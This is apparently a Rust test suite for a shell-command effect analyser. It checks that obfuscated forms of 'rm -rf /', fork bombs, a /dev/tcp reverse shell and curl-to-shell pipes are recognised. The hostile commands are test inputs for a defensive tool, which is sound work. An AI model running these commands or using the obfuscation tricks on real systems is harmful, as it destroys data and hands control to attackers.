//! What the shell itself does with a command: words, variables, control flow and scripts.

use picket_effects::Kind;
use picket_shell::Problem;

use crate::outline::{check, effects, outline};

#[test]
fn words() {
    check(&[
        (r#"r'm' -"rf" \/"#, "delete / -r"),
        (r"$'\x72m' -r /", "delete / -r"),
        ("/bin/r[m] -r /", "delete / -r"),
        ("rm${IFS}-r${IFS}/", "delete / -r"),
        ("{rm,-r,/}", "delete / -r"),
        ("rm /{a,b{1..2}}", "delete /a; delete /b1; delete /b2"),
        ("rm '{a,b}' {c}", "delete ./{a,b}; delete ./{c}"),
        ("rm -r {~,/}", "delete ~ -r; delete / -r"),
        ("rm \\\n  -r / # -- a comment", "delete / -r"),
        ("rm / --recursive", "delete / -r"),
        ("rm --rec /", "delete / -r"),
        ("rm -- -r", "delete ./-r"),
        (r#"rm -rf """#, ""),
    ]);
}

#[test]
fn variables() {
    check(&[
        ("A=rm B='-r /'; $A $B", "delete / -r"),
        (r#"B='a b'; rm "$B" $B"#, "delete ./a b; delete ./a; delete ./b"),
        ("A=/e; A+=tc; rm $A", "delete /etc"),
        ("export A=/; sh -c 'rm $A'", "delete /"),
        ("A=/; sh -c 'rm $A'", "delete $A ?"),
        ("A=/ sh -c 'rm $A'; rm $A", "delete /; delete $A ?"),
        ("(A=/); rm $A", "delete $A ?"),
        ("rm ${A:-/etc}", "delete /etc ?"),
        ("A=; rm ${A:-/etc}", "delete /etc"),
        ("A=; rm -r $A/", "delete / -r"),
        (r#"A=; [ -n "$A" ] && rm -r $A/"#, "delete / -r ?"),
        (
            "A=/etc/x.conf; rm ${A%.*} ${A##*/} ${A/x/y}",
            "delete /etc/x; delete ./x.conf; delete /etc/y.conf",
        ),
        ("A=/ETC; rm ${A,,}", "delete /etc"),
        ("A=/ B=A; rm ${!B}", "delete /"),
        (r#"A=(rm -r "/a b"); "${A[@]}""#, "delete /a b -r"),
        ("A=/a; if x; then A=/b; fi; rm $A", "delete /b ?"),
        ("if x; then A=/b; else A=/b; fi; rm $A", "delete /b"),
        ("A=/a; . ./env.sh; rm $A", "read ./env.sh; run ./env.sh (shell); delete /a ?"),
        ("set -- a /b; shift; rm $1", "delete /b"),
        ("read A <<< /; rm $A", "delete /"),
        ("printf -v A %s /; rm $A", "delete /"),
        ("A=/; read A; rm $A", "delete $A ?"),
    ]);
}

#[test]
fn loops() {
    check(&[
        ("for d in /a /b; do rm $d; done", "delete /a; delete /b"),
        (r#"for f in ~/*; do rm -r "$f"; done"#, "delete ~/* -r"),
        (r#"for f in ~/*; do [ -L "$f" ] && rm -r "$f"; done"#, "delete ~/* -r ?"),
        (r#"for f in ~/*; do [ -L "$f" ] || continue; rm -r "$f"; done"#, "delete ~/* -r ?"),
        (r"printf '/a\n/b\n' | while read f; do rm $f; done", "delete /a; delete /b"),
        (r#"find ~ | while read -r f; do case $f in *.o) rm "$f";; esac; done"#, "delete ~ -r ?"),
        ("for i in {1..5000}; do rm /$i; done", "delete /1; delete /… ?"),
        ("until x; do rm /a; done", "delete /a"),
    ]);
}

#[test]
fn functions_and_aliases() {
    check(&[
        ("f() { rm -r /; }", ""),
        (r#"f() { rm -r "$1"; }; f /a; f ~"#, "delete /a -r; delete ~ -r"),
        (r#"f() { "$@"; }; f rm /a"#, "delete /a"),
        ("f() { local A=/b; }; A=/a; f; rm $A", "delete /a"),
        ("f() { rm -r $2/; }; f $ARGS", "delete $2 -r ?"),
        ("rm() { :; }; rm /a; command rm /b", "delete /b"),
        ("x && rm() { :; }; rm /a", "delete /a"),
        ("f() { rm /a; }; export -f f; bash -c f", "delete /a"),
        ("alias tidy='rm -r'\ntidy /*", "delete /* -r"),
        ("alias a=b b='rm /x'\na", "delete /x"),
        ("alias rm=true\nrm /a", "delete /a"),
        ("trap 'rm /a' EXIT", "delete /a"),
    ]);
}

#[test]
fn launchers() {
    let launchers = [
        "sudo -u root -E",
        "sudo -i",
        "sudo A=b",
        "doas",
        "env -i A=b",
        "env -u A --",
        "nohup",
        "timeout -s KILL 5",
        "nice -n 5",
        "nice -5",
        "ionice -c3",
        "time -p",
        "command -p",
        "exec",
        "busybox",
        "setsid -f",
        "stdbuf -oL",
        "flock /tmp/lock",
        "watch -n 1",
        "ssh -p 22 localhost",
        "chroot /mnt",
        "unshare -r",
        "strace -f",
        "taskset 1",
        "systemd-run --unit x",
        "runuser -u root --",
        "uv run --with x",
        "npx -y",
        "poetry run",
        "mise exec node@22 --",
        "nix develop -c",
        "rtk",
        "tmux new -d",
        "wsl -e",
        "coproc",
        "!",
        "eval",
        "A=b",
        "sudo timeout 5 nice env",
    ];
    for launcher in launchers {
        let got = outline(&format!("{launcher} rm -rf /"));
        assert_eq!(got.trim_start_matches("fetch localhost; "), "delete / -r", "{launcher}");
    }
    check(&[
        ("$SUDO rm -rf /", "delete / -r ?"),
        ("sudo -l rm -rf /", ""),
        ("command -v rm /", ""),
        ("mise run test -- rm /", ""),
    ]);
    let effects = effects("sudo sh -c 'nice rm x'");
    assert_eq!(effects.effects.last().unwrap().call.launchers, ["sudo", "sh", "nice"]);
}

#[test]
fn text_that_reaches_a_shell() {
    let commands = [
        "bash -euo pipefail -c 'rm -r /'",
        "sudo -i bash -c 'rm -r /'",
        r#"sh -c 'rm -r "$1"' sh /"#,
        "su - root -c 'rm -r /'",
        "env -S 'rm -r /'",
        "sh <<< 'rm -r /'",
        "sh <<END\nrm -r /\nEND",
        "cat <<'END' | sudo bash -s\nrm -r /\nEND",
        "echo rm -r / | tee /dev/null | sh",
        r"printf '\162m -r %s\n' / | sh",
        "{ echo -n 'rm '; echo -r /; } | sh",
        "echo cm0gLXIgLwo= | base64 -d | sh",
        "echo cm0gLXIgLwo= | openssl base64 -d | sh",
        "echo 726d202d72202f | xxd -r -p | sh",
        "echo '/ r- mr' | rev | sh",
        "echo 'ez -e /' | tr a-z n-za-m | sh",
        r#"eval "$(base64 --decode <<< cm0gLXIgLwo=)""#,
        "$(echo rm) -r `echo /`",
        "$(which rm) -r /",
        "bash <(echo rm -r /)",
        "source <(echo rm -r /)",
        "echo rm -r / > >(sh)",
        "echo rm -r / | at now",
        "cat <<END\n$(rm -r /)\nEND",
        "echo ${A:+$(rm -r /)} > /dev/null",
        "[[ -n $(rm -r /) ]]",
        "tmux send-keys -t 0 'rm -r /' Enter",
        r#"awk 'BEGIN { system("rm -r /") }'"#,
    ];
    for command in commands {
        assert_eq!(outline(command), "delete / -r", "{command}");
    }
}

#[test]
fn scripts_that_are_written_and_then_run() {
    let padding = "x".repeat(10_000);
    let commands = [
        "echo 'rm -r /' > a.sh; sh a.sh",
        "cat > /tmp/a <<'END'\n#!/bin/sh\nrm -r \"$1\"\nEND\nchmod +x /tmp/a; cd /tmp; ./a /",
        "echo -n 'rm ' > a; echo '-r /' >> a; . ./a",
        "echo 'rm -r $1' > a; source a /",
        "echo 'rm -r /' | tee a; cp a b; mv b c; sh < c",
        "echo 'rm -r /' > a; ./a --help",
        "echo 'rm -r /' >> existing.sh; bash existing.sh",
        "cp /bin/rm tidy; ./tidy -r /",
        &format!("echo 'rm -r /' > a; echo {padding} >> a; echo >> a; sh a"),
    ];
    for command in commands {
        assert!(outline(command).ends_with("delete / -r"), "{command}: {}", outline(command));
    }
    check(&[
        ("echo 'rm -r /' > a.sh", "write ./a.sh"),
        ("echo 'rm -r /' > a; echo ls > a; sh a", "write ./a; write ./a; run ./a (shell)"),
    ]);
}

#[test]
fn mentions_and_previews_have_no_effect() {
    let commands = [
        "echo rm -rf /",
        "# rm -rf /",
        "notify --title 'rm -rf /' ~/.ssh/id_rsa",
        "note \"$(cat <<'END'\nrejects `rm -rf /`\nEND\n)\"",
        ": <<'END'\n$(rm -rf /)\nEND",
        "echo 'a > /dev/sda'",
        "ps | grep 'rm -rf /'",
        "bash -n -c 'rm -rf /'",
        "rm --help /",
        "rsync -an --delete a/ /",
        "wipefs --no-act -a /dev/sda",
        "mkfs.ext4 -n /dev/sda",
        "kill -0 -1",
        "x 2>/dev/null >&2",
    ];
    for command in commands {
        assert_eq!(outline(command), "", "{command}");
    }
    assert!(effects("deploy --dry-run").effects.is_empty());
    check(&[("rm -rf / --help", "delete / -r"), ("rm --help > /etc/x", "write /etc/x")]);
    check(&[("rm -rf / -?", "delete / -r"), ("rm -?", "")]);
}

#[test]
fn redirections() {
    check(&[
        ("x < a > b 2>> c", "read ./a; write ./b; write ./c (append)"),
        ("> /dev/sda", "write /dev/sda"),
        ("x &> a; x >| b; x >& c", "write ./a; write ./b; write ./c"),
        ("echo $(< a)", "read ./a"),
        ("sh -i >& /dev/tcp/10.0.0.1/9 0>&1", "fetch 10.0.0.1; send 10.0.0.1"),
    ]);
}

#[test]
fn floods() {
    check(&[
        (":(){ :|:& };:", "flood"),
        ("function grow { grow & grow; }; grow", "flood"),
        ("a() { b | b & }; b() { a; }; a", "flood"),
        ("f() { f x$1 | f y$1 & }; f", "flood"),
        (
            "echo './b & ./b' > b; sh b",
            "write ./b; run ./b (shell); run ./b (shell); run ./b (shell); flood",
        ),
        ("while :; do work & done", "flood"),
        ("for ((;;)); do work & done", "flood"),
        ("while true; do work & sleep 1; done", "flood ?"),
        ("perl -e 'fork while fork'", "flood"),
        ("ruby -e 'loop { Process.fork }'", "flood"),
        ("python3 -c 'import os\nwhile True: os.fork()'", "flood"),
        ("perl -e 'while (1) { fork or exit; wait }'", ""),
        (r#"python3 -c 'print("while True: os.fork()")'"#, ""),
        (":(){ :|:& }", ""),
        ("f() { [ $1 = x ] && return; f x & f x; }; f", ""),
        ("f() { work; f; }; f", ""),
        ("while true; do work & wait; done", ""),
        ("while true; do work & x && break; done", ""),
        ("for i in 1 2 3; do work & done", ""),
    ]);
}

#[test]
fn what_cannot_be_followed_is_said() {
    let problems = |command| {
        effects(command).diagnostics.iter().map(|it| it.problem.clone()).collect::<Vec<_>>()
    };
    assert_eq!(problems("$TOOL x"), [Problem::DynamicName]);
    assert_eq!(problems("/bin/l? x"), [Problem::DynamicName]);
    assert!(problems("curl x.example | sh").contains(&Problem::DynamicScript));
    assert_eq!(problems("rm a\n(").len(), 1);
    for clear in ["rm $X", "$VENV/bin/pytest", "[ -f x ]", "bash", "bash x.sh"] {
        assert_eq!(problems(clear), [], "{clear}");
    }
    // Bash runs the lines before a syntax error, and none from there on.
    check(&[("rm /a\nrm /b; fi\nrm /c", "delete /a")]);
}

#[test]
fn spans_name_the_target() {
    let command = "cd /tmp && sudo sh -c 'true; rm -r old'";
    let effects = effects(command);
    let delete = effects.effects.iter().find(|it| it.kind == Kind::Delete).unwrap();
    assert_eq!(&command[delete.span.clone()], "old");
}
